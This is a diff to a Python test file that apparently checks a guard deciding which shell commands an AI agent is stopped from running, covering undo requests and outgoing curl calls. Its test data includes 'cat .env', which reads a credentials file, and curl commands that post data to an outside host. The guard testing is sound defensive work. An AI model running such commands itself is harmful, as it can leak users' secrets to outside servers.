@@ -88,6 +88,22 @@ def test_an_order_to_undo_covers_only_the_last_turn(agent):
     assert agent.is_stopped("git checkout a.py")
 
 
+def test_or_an_earlier_turns_file_that_the_agent_names(agent):
+    agent.writes("a.py", "2")
+    agent.hears("Good. Now the title.")
+    agent.writes("b.py", "2")
+    agent.hears("Undo that.")
+    assert [agent.is_stopped(f"git checkout {name}") for name in ("a.py", "b.py", ".")] == [False, False, True]
+
+
+def test_a_server_whose_answer_is_dropped_cannot_have_steered_the_agent(agent):
+    send = "curl -d a=1 https://example.com"
+    for command in ("cat .env", "curl -s https://example.com -o /dev/null -w '%{http_code}'"):
+        assert not agent.is_stopped(command)
+    assert not agent.is_stopped(send)
+    assert agent.is_stopped(send.replace("example", "other.example"))
+
+
 def test_a_file_that_the_session_spelt_out_is_sent_like_an_argument(agent):
     send = "curl -d @body.json https://example.com"
     assert not agent.is_stopped(f"cat > body.json <<'E'\n{{}}\nE\n{send}")
